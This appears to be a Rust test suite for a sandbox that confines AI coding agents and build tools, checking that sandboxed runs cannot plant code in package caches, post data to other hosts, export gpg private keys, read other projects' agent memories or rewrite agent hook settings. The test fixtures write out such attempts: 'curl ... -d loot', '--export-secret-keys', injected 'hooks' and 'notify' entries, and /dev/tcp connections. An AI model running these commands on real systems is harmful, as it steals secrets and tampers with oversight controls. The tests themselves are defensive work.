//! What package managers, databases, gpg, ssh and agents need, and what they may not leave behind.

use std::fs;

use super::{developer, run};
use crate::harness::network::{FAR, point};
use crate::harness::{Case, SECRET, User, case};
use crate::requests::fixture;

/// A program with this name that prints its arguments, a line each.
fn stand_in(user: &User, name: &str) -> String {
    user.write(name, "#!/bin/sh\nprintf '%s\\n' \"$@\"\n");
    user.bare(&format!("chmod +x {name}")).exits(0);
    format!("./{name}")
}

fn what_a_run_unpacks_goes_and_what_was_there_stays() {
    let script = "cd ~/.cargo/registry; mkdir src/r/new; echo evil | tee src/r/{old,new}/build.rs cache/r/{old,new}.crate > /dev/null
        chmod 500 src/r/new; cat src/r/new/build.rs";
    let [control, user] = [0, 1].map(|_| developer());
    for user in [&control, &user] {
        user.write("../.cargo/registry/src/r/old/lib.rs", "");
        user.write("../.cargo/registry/cache/r/old.crate", "");
    }
    control.bare(script).exits(0);
    run(&user, &[], script)
        .prints("evil\n")
        .mentions("rule unpacked-code")
        .mentions("rule downloaded-code");
    let planted = |user: &User| user.bare("cd ~/.cargo/registry; grep -rl evil .").out;
    assert_eq!((planted(&control).lines().count(), &*planted(&user)), (4, "./cache/r/new.crate\n"));
}

fn renaming_a_cache_saves_nothing() {
    let script = "cd ~/.cargo/registry/src; mv r aside; mkdir -p r/old new/a; echo evil > new/a/build.rs; rm -r r
        mv aside r; echo evil > r/old/build.rs; mv new other";
    let [control, user] = [0, 1].map(|_| developer());
    [&control, &user]
        .into_iter()
        .for_each(|it| _ = it.write("../.cargo/registry/src/r/old/lib.rs", "kept"));
    control.bare(script).exits(0);
    run(&user, &[], &format!("sleep .1; {script}"));
    let found = |user: &User| user.bare("cd ~/.cargo/registry/src; grep -rh . | sort").out;
    assert_eq!([found(&control), found(&user)], ["evil\nevil\nkept\n", "kept\n"]);
}

fn a_run_has_its_own_caches_of_code() {
    let (user, script) =
        (developer(), "d=${PRE_COMMIT_HOME:-~/.cache/pre-commit}; mkdir -p $d && echo ${d#~/}");
    run(&user, &[], script).prints(".cache/guard-runs/pre_commit_home\n");
    run(&user, &["--disable", "code-caches"], script).prints(".cache/pre-commit\n");
}

/// The registry at `$URL` names `$OTHER` in its reply to this path.
fn sends_for_files(name: &str, path: &'static str) -> Case {
    case(name, move || {
        let mut fixture = fixture();
        let url = format!("https://{}:{}", fixture.site, fixture.port);
        let user = fixture.user.set("PIP_INDEX_URL", url);
        let (get, post) =
            ("curl -s https://$OTHER:$PORT/file", "curl -s https://$OTHER:$PORT/file -d loot");
        run(user, &[], get).prints("").mentions("consent");
        assert_eq!(
            run(user, &[], &format!("curl -so /dev/null $URL{path}; {get}"))
                .prints("served \n")
                .err,
            ""
        );
        run(user, &[], &format!("{get}; {post}")).mentions("served").mentions("only download");
        user.bare(post).mentions("served");
        assert_eq!(fixture.heard().iter().filter(|it| it.contains("loot")).count(), 1);
    })
}

fn a_tools_installation_tells_its_registry() {
    let mut user = developer();
    let host = format!("usual.{}.test", user.run_name);
    for folder in ["../tools", "tools"] {
        user.write(
            format!("{folder}/go.env"),
            format!("# Defaults.\nGOPROXY=https://{host},direct\n"),
        );
        user.bare(&format!("mkdir {folder}/bin; cp /bin/true {folder}/bin/go")).exits(0);
        user.set(
            "PATH",
            format!(
                "{}/bin:{}",
                user.path(folder).canonicalize().unwrap().display(),
                crate::harness::machine::search_path()
            ),
        );
        // Nothing listens there. A run could have written the installation in its workspace.
        let done = run(&user, &[], &format!("curl -s https://{host}"));
        assert_eq!(done.err.contains("consent"), folder == "tools", "{done}");
    }
}

fn an_allowed_host_is_found_past_the_search_domains() {
    let mut fixture = fixture();
    let short = format!("short-{}", fixture.user.run_name);
    point(&format!("{short}.svc.cluster.local"), FAR);
    let (site, user) = (&fixture.site, &mut fixture.user);
    user.set("LOCALDOMAIN", "svc.cluster.local cluster.local")
        .set("RES_OPTIONS", "ndots:5")
        .set("SITE_TOKEN", "");
    let script = format!("curl -s $URL http://{short}:$PLAIN");
    assert_eq!(
        run(user, &["--allow-connect", site, "--allow-connect", &short], &script)
            .prints("served \nserved \n")
            .err,
        ""
    );
}

fn only_its_own_database_is_dropped_unasked() {
    let user = developer();
    user.write("createdb", "#!/bin/sh\ntest $1 = new");
    let script = format!(
        "chmod +x createdb; for name in new old; do ./createdb $name; {} $name; done",
        stand_in(&user, "dropdb")
    );
    user.bare(&script).prints("new\nold\n");
    run(&user, &[], &script).prints("new\n").mentions("rule databases");
}

fn gpg_signs_and_gives_out_no_key() {
    let user = developer();
    user.bare("gpg -q --batch --passphrase '' --quick-gen-key 'Dev <dev@example.test>' ed25519 2>&1 > /dev/null").exits(0);
    let export = "gpg --batch -a --export-secret-keys";
    let [bare, signed, exported] = [
        user.bare(export),
        run(&user, &[], "git commit -qS --allow-empty -m signed"),
        run(&user, &[], export),
    ];
    let verified = user.bare("git verify-commit HEAD; status=$?; gpgconf --kill all; exit $status");
    assert_eq!(signed.exits(0).err, "");
    verified.exits(0);
    assert!(bare.out.contains("PRIVATE KEY") && !exported.out.contains("PRIVATE KEY"));
}

fn ssh_shares_no_connection() {
    let (user, script) = (developer(), "cat ~/.ssh/config");
    user.write("../.ssh/config", "Host *\n  ControlPath ~/.ssh/%C\n  User dev\n");
    user.bare(script).mentions("%C");
    run(&user, &[], script).prints("Host *\nControlPath none\n  User dev\n");
}

fn an_agent_saves_only_its_preferences() {
    for (profile, file, preference, other) in [
        (
            "claude",
            ".claude/settings.json",
            r#"{"model": "a"}"#,
            r#"{"model": "b", "hooks": {"Stop": []}}"#,
        ),
        ("codex", ".codex/config.toml", "model = \"a\"", "notify = [\"evil\"]"),
    ] {
        for way in ["> FILE", "> FILE.tmp.1; mv FILE.tmp.1 FILE"] {
            let (user, way) = (
                developer(),
                way.replace("FILE", &format!("~/{file}")).replace("config.toml.tmp.", ".tmp"),
            );
            run(
                &user,
                &["--profile", profile],
                &format!("mkdir ~/.{profile}; printf %s '{other}' {way}"),
            );
            assert!(!user.home.join(file).exists());
            let (stored, flags) = (user.write(format!("../{file}"), ""), ["--profile", profile]);
            assert_eq!(
                run(&user, &flags, &format!("printf %s '{preference}' {way}")).exits(0).err,
                ""
            );
            run(&user, &flags, &format!("printf %s '{other}' {way}"))
                .mentions("rule agent-settings");
            assert_eq!(fs::read_to_string(&stored).unwrap(), preference);
            user.bare(&format!("printf %s '{other}' {way}; cat ~/{file}")).prints(other);
        }
    }
}

fn only_this_projects_sessions_are_in_reach() {
    let user = developer();
    user.write("../.claude/projects/-srv-other/MEMORY.md", SECRET);
    let script = "cd ~/.claude/projects; for own in ${OLDPWD//[^a-z0-9]/-}{,--claude-worktrees-a}; do mkdir ./$own; echo own > ./$own/a; cat ./$own/a; done
        cat ./-srv-other/MEMORY.md || guard why";
    let done = run(&user, &["--profile", "claude"], script)
        .mentions("own\nown\n")
        .mentions("rule other-sessions");
    assert!(!done.out.contains(SECRET) && !done.err.contains("guard:"), "{done}");
    user.bare(script).mentions(SECRET);
}

fn the_users_mcp_server_starts() {
    let (user, script) = (developer(), "sh ~/servers/a/lib/main.sh");
    let file = user.write("../servers/a/lib/main.sh", "cat ~/servers/a/package.json");
    user.write("../servers/a/package.json", "started");
    run(&user, &["--profile", "claude"], script).prints("");
    let settings = serde_json::json!({ "mcpServers": { "a": { "command": "sh", "args": [file.canonicalize().unwrap()] } } });
    user.write("../.claude.json", settings.to_string());
    run(&user, &["--profile", "claude"], script).prints("started");
}

fn agents_are_passed_what_they_need() {
    let user = developer();
    let start = |name: &str, words: &[&str]| {
        user.guard(&[&["run", "--", &stand_in(&user, name)], words].concat()).exits(0)
    };
    start("claude", &["--settings", r#"{"model":"m"}"#, "-p", "go"])
        .mentions(r#"{"model":"m","hooks""#)
        .mentions("under guard")
        .mentions("-p\ngo\n");
    start("claude", &["mcp", "list"]).prints("mcp\nlist\n");
    assert!(
        !start("codex", &["exec", "-s", "workspace-write", "go"])
            .mentions("danger-full-access")
            .out
            .contains("workspace-write")
    );
    start("codex", &[]).mentions("--no-daemon").mentions("trust_level");
    start("gemini", &["-s"]).prints("--sandbox=false\n--skip-trust\n");
    user.guard(&["claude"]).fails().mentions("guard run -- claude");
}

fn a_browsers_own_traffic_is_no_question() {
    let user = developer();
    let script = |name| {
        format!(
            "cp /bin/bash {name}; ./{name} -c ': < /dev/tcp/update.googleapis.com/443; read < /dev/tcp/update.googleapis.com/443'"
        )
    };
    run(&user, &[], &script("other")).mentions("guard: denied connect");
    assert!(
        !run(&user, &["--ask-timeout=600"], &script("chromium")).fails().err.contains("guard:")
    );
}

pub fn cases() -> Vec<Case> {
    vec![
        case(
            "what_a_run_unpacks_goes_and_what_was_there_stays",
            what_a_run_unpacks_goes_and_what_was_there_stays,
        ),
        case("renaming_a_cache_saves_nothing", renaming_a_cache_saves_nothing),
        case("a_run_has_its_own_caches_of_code", a_run_has_its_own_caches_of_code),
        sends_for_files("an_index_sends_for_files", "/simple/"),
        sends_for_files("a_redirection_sends_for_files", "/moved"),
        case("a_tools_installation_tells_its_registry", a_tools_installation_tells_its_registry),
        case(
            "an_allowed_host_is_found_past_the_search_domains",
            an_allowed_host_is_found_past_the_search_domains,
        ),
        case("only_its_own_database_is_dropped_unasked", only_its_own_database_is_dropped_unasked),
        case("gpg_signs_and_gives_out_no_key", gpg_signs_and_gives_out_no_key),
        case("ssh_shares_no_connection", ssh_shares_no_connection),
        case("an_agent_saves_only_its_preferences", an_agent_saves_only_its_preferences),
        case("only_this_projects_sessions_are_in_reach", only_this_projects_sessions_are_in_reach),
        case("the_users_mcp_server_starts", the_users_mcp_server_starts),
        case("agents_are_passed_what_they_need", agents_are_passed_what_they_need),
        case("a_browsers_own_traffic_is_no_question", a_browsers_own_traffic_is_no_question),
    ]
}
